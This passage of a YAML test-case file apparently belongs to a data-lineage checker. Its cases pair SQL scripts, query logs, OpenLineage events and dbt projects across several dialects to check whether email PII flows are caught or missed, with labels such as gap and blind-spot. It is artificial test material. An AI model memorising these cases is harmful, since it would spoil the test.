      create function f() returns trigger language plpgsql as $$ begin insert into aud.v select new.*; return new; end $$; create trigger t after update on dw.v for each row execute function f();
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a logged dynamic table reads a table that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    l.csv: |
      query_text,start_time
      "create dynamic table dw.o target_lag='1 hour' warehouse=w as select * from dw.v",2026-12-01 10:00
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a logged stream is on a table that gains a column:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    l.csv: |
      query_text,start_time
      "create stream dw.s on table dw.v",2026-12-01 10:00
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
a listed routine's star reads a table that gains a column:
  dialect: mysql
  rule: gap
  files:
    v.sql: |
      create table dw.v(id int,country text,ssn text);
    r.csv: |
      routine_schema,routine_name,routine_definition
      dw,p,"begin create table dw.o as select * from dw.v; end"
  then:
    - m.sql: |
        alter table dw.v add column email text;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.v,email,PII
MySQL's source runs a file that the feed lacks:
  dialect: mysql
  rule: blind-spot
  files:
    run.sql: |
      source a.sql;
another feed fills a script's global temporary table:
  dialect: tsql
  rule: gap
  files:
    a.sql: |
      create table ##x (v varchar(9)); select v into dw.keep from ##x;
  then:
    - b.sql: |
        insert into ##x (v) select email from shop.customers;
another feed reads a global temporary table through tempdb:
  dialect: tsql
  rule: gap
  files:
    a.sql: |
      select email into ##x from shop.customers;
  then:
    - b.sql: |
        select email into dw.keep from tempdb..##x;
another feed reads a global temporary table:
  dialect: tsql
  rule: gap
  files:
    a.sql: |
      select id,email into ##x from shop.customers;
  then:
    - b.sql: |
        select * into dw.keep from ##x;
an event without SQL writes to a script's view:
  dialect: postgres
  rule: blind-spot
  files:
    v.sql: |
      create table dw.t(id int,v text); create view dw.w as select id,v from dw.t;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.w,v,PII
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a0e65929-a1f6-5c53-abf0-1622e88a4939"}, "job": {"namespace": "etl", "name": "a", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.w", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "varchar"}, {"name": "v", "type": "varchar"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
another feed's table over the same files names the column otherwise:
  dialect: hive
  rule: unmatched-tag
  files:
    a.sql: |
      create external table dw.a(id int,email string) location 's3://l/a'; insert into dw.a select id,email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,email,PII
  then:
    - b.sql: |
        create external table pub.b(id int,x string) location 's3://l/a';
a later log's session reads a global temporary table:
  dialect: tsql
  rule: gap
  files:
    d1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "select id,email into ##x from shop.customers;",2027-01-01 10:00:00,etl,1,SUCCESS
  then:
    - d2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        select 1,2027-01-01 10:00:00,ann,2,SUCCESS
        "select id,email into dw.keep from ##x",2027-01-01 10:01:00,ann,2,SUCCESS
another feed writes to a foreign table:
  dialect: postgres
  rule: blind-spot
  files:
    f.sql: |
      create foreign table dw.w(id int,v text) server crm options(schema_name 'crm',table_name 'people');
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.w,v,PII
  then:
    - j.sql: |
        insert into dw.w(id,v) select id,email from shop.customers;
another feed replaces the function that a trigger passes the value to:
  dialect: postgres
  rule: blind-spot
  files:
    j.sql: |
      create table dw.keep(val text); create function dw.note(a text) returns void language plpgsql as $$ begin null; end $$; create function dw.tf() returns trigger language plpgsql as $$ begin perform dw.note(new.email); return new; end $$; create trigger t after insert on shop.customers for each row execute function dw.tf();
  then:
    - h.sql: |
        create or replace function dw.note(a text) returns void language plpgsql as $$ begin insert into dw.keep(val) values (a); end $$;insert into shop.customers values (1,'a@example.com','NO');
a later log replaces the function that a logged trigger calls:
  dialect: postgres
  rule: blind-spot
  files:
    a.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.keep(val text),2026-03-01 10:00:00,etl,1,SUCCESS
      create function dw.note(a text) returns void language plpgsql as $$ begin null; end $$,2026-03-01 10:01:00,etl,1,SUCCESS
      create function dw.tf() returns trigger language plpgsql as $$ begin perform dw.note(new.email); return new; end $$,2026-03-01 10:02:00,etl,1,SUCCESS
      create trigger t after insert on shop.customers for each row execute function dw.tf();,2026-03-01 10:03:00,etl,1,SUCCESS
  then:
    - b.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create or replace function dw.note(a text) returns void language plpgsql as $$ begin insert into dw.keep(val) values (a); end $$,2026-03-02 10:00:00,etl,1,SUCCESS
        "insert into shop.customers values (1,'a@example.com','NO')",2026-03-02 10:01:00,etl,1,SUCCESS
another feed replaces the body of a package that is called:
  dialect: oracle
  rule: blind-spot
  files:
    a.sql: |
      create table dw.keep(val varchar2(200));
      create package lg as procedure put(a varchar2); end;
      /
      create package body lg as procedure put(a varchar2) is begin null; end; end;
      /
      create trigger tr after insert on shop.customers for each row begin lg.put(:new.email); end;
      /
  then:
    - h.sql: |
        create or replace package body lg as procedure put(a varchar2) is begin insert into dw.keep(val) values(a); end; end;
        /
another feed replaces a view's table function:
  dialect: postgres
  rule: blind-spot
  files:
    j.sql: |
      create function dw.ls() returns table(val text) language sql as $$ select country from shop.customers $$; create view dw.v as select val from dw.ls();
  then:
    - h.sql: |
        create or replace function dw.ls() returns table(val text) language sql as $$ select email from shop.customers $$;
a column is copied in one log before another drops it:
  dialect: postgres
  rule: gap
  files:
    etl.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.t as select id,email as val from shop.customers",2026-03-01 10:00:00,etl,1,SUCCESS
      alter table dw.t drop column val,2026-03-03 10:00:00,etl,1,SUCCESS
    analysts.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table bak.t as select id,val from dw.t",2026-03-02 10:00:00,etl,1,SUCCESS
an event copies a column that migrations later drop:
  dialect: postgres
  rule: gap
  files:
    m/V1__a.sql: |
      create table dw.t as select id,email as val from shop.customers;
    m/V2__b.sql: |
      alter table dw.t drop column val;
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-03-02T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "8205d912-f44f-5a9d-8998-fdbeaa0e434f"}, "job": {"namespace": "etl", "name": "k", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "dw.t", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "bak.t", "facets": {"schema": {"_producer": "https://x", "_schemaURL": "https://x", "fields": [{"name": "val", "type": "string"}]}, "columnLineage": {"_producer": "https://x", "_schemaURL": "https://x", "fields": {"val": {"inputFields": [{"namespace": "postgres://db:5432", "name": "dw.t", "field": "val", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a value is put in a variable of another feed's package:
  dialect: oracle
  rule: blind-spot
  files:
    a.sql: |
      create table dw.keep(val varchar2(200));
      create package ctx as v varchar2(200); end;
      /
      create procedure fetch_one as begin select email into ctx.v from shop.customers where id=1; end;
      /
    b.sql: |
      create procedure save_one as begin insert into dw.keep(val) values (ctx.v); end;
      /
      begin select email into ctx.v from shop.customers where id=2; save_one; end;
      /
a transaction that began in an earlier log rolls back a TRUNCATE:
  dialect: postgres
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.contacts as select id, email from shop.customers;",2026-12-28T10:00:00Z,etl,1,SUCCESS
      begin,2026-12-28T10:01:00Z,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        truncate dw.contacts,2026-12-28T11:00:00Z,etl,1,SUCCESS
        rollback,2026-12-28T11:01:00Z,etl,1,SUCCESS
a DROP is rolled back in a later log:
  dialect: postgres
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.contacts as select id, email from shop.customers;",2026-12-28T10:00:00Z,etl,1,SUCCESS
      begin,2026-12-28T10:01:00Z,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        drop table dw.contacts,2026-12-28T11:00:00Z,etl,1,SUCCESS
    - l3.csv: |
        query_text,start_time,user_name,session_id,execution_status
        rollback,2026-12-28T12:00:00Z,etl,1,SUCCESS
a script is masked, and then loses its INSERT:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      create table if not exists dw.h(id int, v text);
      insert into dw.h select id, email from shop.customers;
  then:
    - j.sql: |
        create table if not exists dw.h(id int, v text);
        insert into dw.h select id, 'x' from shop.customers;
    - j.sql: |
        create table if not exists dw.h(id int, v text);
a script with only carriage returns runs a file that the feed lacks:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: "create table dw.days (d date);\r\\i copy.sql\r"
another feed's procedure reads its caller's temporary table:
  dialect: tsql
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.flush as begin insert into dw.out (e) select e from #rows; end
  then:
    - job.sql: |
        select email as e into #rows from shop.customers; exec etl.flush; drop table #rows;
another feed's procedure fills a temporary table for its caller:
  dialect: postgres
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.prep() language plpgsql as $$ begin create temp table picked as select email as e from shop.customers; end $$;
  then:
    - job.sql: |
        call etl.prep(); create table dw.out as select e from picked;
another feed's procedure returns the rows that its caller keeps:
  dialect: tsql
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.people as begin select email from shop.customers; end
  then:
    - job.sql: |
        insert into dw.out (e) exec etl.people;
another feed's procedure returns a value that its caller scans:
  dialect: snowflake
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.newest() returns varchar language sql as begin return (select max(email) from shop.customers); end;
  then:
    - job.sql: |
        call etl.newest(); create table dw.out as select * from table(result_scan(last_query_id()));
another feed's procedure reads a table that its caller then replaces:
  dialect: postgres
  rule: gap
  files:
    p.sql: |
      create procedure etl.flush() language plpgsql as $$ begin insert into dw.out (e) select e from dw.stage; end $$;
  then:
    - job.sql: |
        create table dw.stage as select email as e from shop.customers; call etl.flush(); drop table dw.stage; create table dw.stage as select country as e from shop.customers;
another feed's procedure reads a table that its caller then drops:
  dialect: postgres
  rule: gap
  files:
    p.sql: |
      create procedure etl.flush() language plpgsql as $$ begin insert into dw.out (e) select e from dw.stage; end $$;
  then:
    - job.sql: |
        create table dw.stage as select email as e from shop.customers; call etl.flush(); drop table dw.stage;
another feed's procedure makes a table that its caller has dropped:
  dialect: postgres
  rule: gap
  files:
    p.sql: |
      create procedure etl.fill() language plpgsql as $$ begin create table dw.stage as select email as e from shop.customers; end $$;
  then:
    - job.sql: |
        create table dw.stage (e text); insert into dw.o select e from dw.stage where false; drop table dw.o; drop table dw.stage; call etl.fill();
another feed's procedure reads its caller's session variable:
  dialect: mysql
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.keep() insert into dw.out (e) values (@e);
  then:
    - job.sql: |
        select email into @e from shop.customers limit 1; call etl.keep();
another feed's function is given a variable:
  dialect: postgres
  rule: blind-spot
  files:
    p.sql: |
      create function etl.keep(v text) returns int language plpgsql as $$ begin insert into dw.out (e) values (v); return 1; end $$;
  then:
    - job.sql: |
        do $$ declare v text; n int; begin select email into v from shop.customers; select etl.keep(v) into n; insert into dw.n select n; end $$;
another feed's procedure is given another table's name than in its own:
  dialect: postgres
  rule: blind-spot
  files:
    p.sql: |
      create table dw.k (a int); create procedure etl.back_up(t text) language plpgsql as $$ begin execute 'create table dw.bak as select * from ' || t; end $$; call etl.back_up('dw.k');
  then:
    - job.sql: |
        set search_path = shop; call etl.back_up('customers');
a called procedure of another feed is then removed from it:
  dialect: postgres
  rule: blind-spot
  files:
    p.sql: |
      create procedure etl.job() language plpgsql as $$ begin insert into dw.n (country) select country from shop.customers; end $$;
    job.sql: |
      call etl.job();
  then:
    - p.sql: |
        create table dw.n as select country from shop.customers;
a script reads an aliased model under dbt's longer schema:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/m.sql: |
      {{ config(schema='marts',alias='people') }} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: m
          columns:
            - name: email
              tags: [pii]
    j.sql: |
      create table ads.o as select email from analytics_marts.people;
a model's alias depends on the target, and no profile names it:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      {{ config(alias='people_live' if target.name == 'prod' else 'scratch') }} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
  then:
    - j.sql: |
        create table ads.o as select email from analytics.people_live;
a model's alias depends on the target that the profile names:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      {{ config(alias='people_live' if target.name == 'prod' else 'scratch') }} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, port: 5432, user: u, password: x, dbname: prod, schema: analytics}
    j.sql: |
      create table ads.o as select email from analytics.people_live;
a model's schema depends on the target:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
      models:
        p:
          +schema: "{{ 'marts' if target.name == 'prod' else 'dev' }}"
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, port: 5432, user: u, password: x, dbname: prod, schema: analytics}
    j.sql: |
      create table ads.o as select email from analytics_marts.people;
a model's schema depends on the environment:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
      models:
        p:
          +schema: "{{ 'marts' if env_var('LIVE') else 'dev' }}"
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, port: 5432, user: u, password: x, dbname: prod, schema: analytics}
    j.sql: |
      create table ads.o as select email from analytics_marts.people;
a model sets its schema in a branch:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      {% if target.name == 'prod' %}{{ config(schema='marts') }}{% else %}{{ config(schema='dev') }}{% endif %} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, port: 5432, user: u, password: x, dbname: prod, schema: analytics}
    j.sql: |
      create table ads.o as select email from analytics_marts.people;
a job copies a whole table, and another fills all but a column named for the source:
  dialect: postgres
  rule: gap
  files:
    e1.csv: |
      source_asset,source_column,target_asset,target_column,job
      shop.customers,,dw.c,,full_dump
  then:
    - j.sql: |
        update dw.c set id=s.id from shop.customers s where s.id=c.id;
      d.sql: |
        create table dw.c(id int, contact_email text);
a hook that copied a model to a namesake is removed:
  dialect: postgres
  rule: lost-lineage
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='table', post_hook='create table if not exists bak.m as select * from {{ this }}') }} select id, email from shop.customers
    p/models/m.yml: |
      version: 2
      models:
        - name: m
          columns: [{name: email, tags: [pii]}]
  then:
    - p/models/m.sql: |
        {{ config(materialized='table') }} select id, email from shop.customers
a model gets an alias, and a script copies the table that it left:
  dialect: postgres
  rule: lost-lineage
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables: [{name: customers}]
    p/models/people.sql: |
      {{ config(materialized='table') }} select id,email from {{ source('shop','customers') }}
    p/models/m.yml: |
      version: 2
      models:
        - name: people
          columns:
            - name: email
              tags: [pii]
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, port: 5432, user: u, password: x, dbname: prod, schema: analytics}
  then:
    - p/models/people.sql: |
        {{ config(materialized='table',alias='persons') }} select id,email from {{ source('shop','customers') }}
    - j.sql: |
        create table ads.o as select email from analytics.people;
an event's SQL undrops a copy:
  dialect: snowflake
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType":"COMPLETE","eventTime":"2026-12-01T10:00:00Z","run":{"runId":"1"},"job":{"namespace":"n","name":"copy","facets":{"sql":{"query":"create table dw.c as select email from shop.customers"}}},"inputs":[{"namespace":"snowflake://a","name":"shop.customers"}],"outputs":[{"namespace":"snowflake://a","name":"dw.c"}]}
      {"eventType":"COMPLETE","eventTime":"2026-12-02T10:00:00Z","run":{"runId":"2"},"job":{"namespace":"n","name":"drop"},"outputs":[{"namespace":"snowflake://a","name":"dw.c","facets":{"lifecycleStateChange":{"lifecycleStateChange":"DROP"}}}]}
      {"eventType":"COMPLETE","eventTime":"2026-12-03T10:00:00Z","run":{"runId":"3"},"job":{"namespace":"n","name":"restore","facets":{"sql":{"query":"undrop table dw.c"}}}}
a hook is removed along with the tagged column that it copied:
  dialect: postgres
  rule: lost-lineage
  files:
    p/dbt_project.yml: |
      name: p
    p/models/m.sql: |
      {{ config(materialized='table', post_hook='create table if not exists bak.m as select * from {{ this }}') }} select id, email from shop.customers
    p/models/m.yml: |
      version: 2
      models:
        - name: m
          columns: [{name: email, tags: [pii]}]
        - name: k
          columns: [{name: email, tags: [pii]}]
    p/models/k.sql: |
      select email from shop.customers
  then:
    - p/models/m.sql: |
        {{ config(materialized='table') }} select id from shop.customers
      p/models/m.yml: |
        version: 2
        models:
          - name: k
            columns: [{name: email, tags: [pii]}]
one feed sets a session variable, and another stores it:
  dialect: mysql
  rule: blind-spot
  files:
    a.sql: |
      select email into @e from shop.customers limit 1;
  then:
    - b.sql: |
        insert into dw.o (e) values (@e);
one feed sets a package's variable, and another stores it:
  dialect: oracle
  rule: blind-spot
  files:
    a.sql: |
      create package ctx as last_email varchar2(200); end ctx;
      /
      begin select email into ctx.last_email from shop.customers where id = 1; end;
      /
  then:
    - b.sql: |
        begin insert into dw.o (e) values (ctx.last_email); end;
        /
one feed sets a Snowflake variable, and another stores it:
  dialect: snowflake
  rule: blind-spot
  files:
    a.sql: |
      set e = (select max(email) from shop.customers);
  then:
    - b.sql: |
        insert into dw.o (e) values ($e);
'a log reads a #temporary table that the last log filled':
  dialect: tsql
  rule: gap
  files:
    logs/l1.csv: |
      query_text,start_time,user_name,session_id
      select email v into #x from shop.customers,2027-01-01 23:59:55,etl,7
  then:
    - logs/l2.csv: |
        query_text,start_time,user_name,session_id
        select v into dw.t from #x,2027-01-02 00:00:05,etl,7
a log that fills a temporary table is loaded after the one that reads it:
  dialect: snowflake
  rule: gap
  files:
    l2.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.t as select v from stg.x,2027-01-02 10:00:00,etl,1,SUCCESS
  then:
    - l1.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create temporary table stg.x as select email v from shop.customers,2027-01-01 10:00:00,etl,1,SUCCESS
a log that fills a temporary table is loaded after a star of it:
  dialect: postgres
  rule: gap
  files:
    l2.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.t as select * from x,2027-01-02 10:00:00,etl,1,SUCCESS
  then:
    - l1.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create temp table x as select email v from shop.customers,2027-01-01 10:00:00,etl,1,SUCCESS
an event reads a temporary table that a log filled:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id
      create temporary table stg.x as select email v from shop.customers,2027-01-01 23:59:55,etl,7
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-02T00:00:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "3a223691-ee39-5b42-85f7-79f9926e2f64"}, "job": {"namespace": "etl", "name": "b"}, "inputs": [{"namespace": "snowflake://o-a", "name": "stg.x", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "v", "type": "string"}]}}}], "outputs": [{"namespace": "snowflake://o-a", "name": "dw.t", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "v", "type": "string"}]}, "columnLineage": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": {"v": {"inputFields": [{"namespace": "snowflake://o-a", "name": "stg.x", "field": "v", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a script reads another feed's temporary table:
  dialect: postgres
  rule: gap
  files:
    01_stage.sql: |
      create temp table x as select email v from shop.customers;
    02_load.sql: |
      create table dw.t as select v from x;
another feed's log drops a namesake in another account:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,account_name
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,PROD
  then:
    - l2.csv: |
        query_text,start_time,account_name
        drop table if exists dw.c,2027-01-02 10:00:00,DEV
another feed's log replaces a namesake in another account:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,account_name
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,PROD
  then:
    - l2.csv: |
        query_text,start_time,account_name
        create or replace table dw.c as select 1 id,2027-01-02 10:00:00,DEV
another feed's event overwrites a namesake on another host:
  rule: gap
  files:
    e1.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "07d8b48b-a265-52ec-bfc3-8693e3fc2fa3"}, "job": {"namespace": "etl", "name": "a"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.s", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "v", "type": "string"}]}, "columnLineage": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
  then:
    - e2.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-02T10:00:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a0bc8a89-3d33-534b-9441-236a3d895e0f"}, "job": {"namespace": "etl", "name": "seed"}, "inputs": [{"namespace": "postgres://staging-db:5432", "name": "fake.p", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "v", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://staging-db:5432", "name": "dw.s", "facets": {"schema": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": [{"name": "v", "type": "string"}]}, "columnLineage": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "fields": {"v": {"inputFields": [{"namespace": "postgres://staging-db:5432", "name": "fake.p", "field": "v", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/X.json", "lifecycleStateChange": "OVERWRITE"}}}]}
another feed's log drops a namesake in a database that the copy does not name:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,database_name
        drop table if exists dw.c,2027-01-02 10:00:00,DEV
another feed's log empties a namesake in another database than the source's:
  dialect: snowflake
  rule: gap
  files:
    base.sql: |
      create table prod.shop.customers(id int,email text);
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
    l2.csv: |
      query_text,start_time,user_name,session_id,execution_status
      truncate table dev.dw.c,2027-01-02 10:00:00,etl,1,SUCCESS
a log drops a bare name, and its USE is loaded later:
  dialect: snowflake
  rule: gap
  files:
    l2.csv: |
      query_text,start_time,user_name,session_id,execution_status
      drop table c,2027-01-02 10:00:00,etl,5,SUCCESS
  then:
    - l1.csv: |
        query_text,start_time,user_name,session_id,execution_status
        use schema scratch,2027-01-01 10:00:00,etl,5,SUCCESS
      l0.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
a log rolls a DROP back, and its BEGIN is loaded later:
  dialect: postgres
  rule: gap
  files:
    l0.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,etl,2,SUCCESS
    l2.csv: |
      query_text,start_time,user_name,session_id,execution_status
      drop table dw.c,2027-01-03 10:00:00,etl,1,SUCCESS
      rollback,2027-01-03 10:01:00,etl,1,SUCCESS
  then:
    - l1.csv: |
        query_text,start_time,user_name,session_id,execution_status
        begin,2027-01-02 10:00:00,etl,1,SUCCESS
a script restores what a log replaced:
  dialect: databricks
  rule: blind-spot
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c as select id,email from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
      create or replace table dw.c as select id from shop.customers,2027-01-01 10:01:00,etl,1,SUCCESS
  then:
    - a.sql: |
        restore table dw.c to version as of 0;
a file is attached under two names in one script:
  dialect: duckdb
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      stage.c,email,PII
    a.sql: |
      attach 'stage.duckdb' as stage; create table stage.c as select email from shop.customers; detach stage; attach 'stage.duckdb' as src; create table dw.o as select email from src.c;
a star reads a file that another feed attached under another name:
  dialect: duckdb
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      stage.contacts,email,PII
    a.sql: |
      attach 'stage.duckdb' as stage; create table stage.contacts as select email from shop.customers;
  then:
    - b.sql: |
        attach 'stage.duckdb' as src; create table dw.o as select * from src.contacts;
a later log attaches another file under the same name:
  dialect: duckdb
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      attach 'jan.duckdb' as out,2026-12-01 10:00:00,etl,1,SUCCESS
      create table out.contacts as select email from shop.customers,2026-12-01 10:01:00,etl,1,SUCCESS
      detach out,2026-12-01 10:02:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        attach 'feb.duckdb' as out,2026-12-02 10:00:00,etl,2,SUCCESS
        create or replace table out.contacts as select country from shop.customers,2026-12-02 10:01:00,etl,2,SUCCESS
a log of a backup is loaded with the edit that drops the column:
  dialect: snowflake
  rule: lost-lineage
  files:
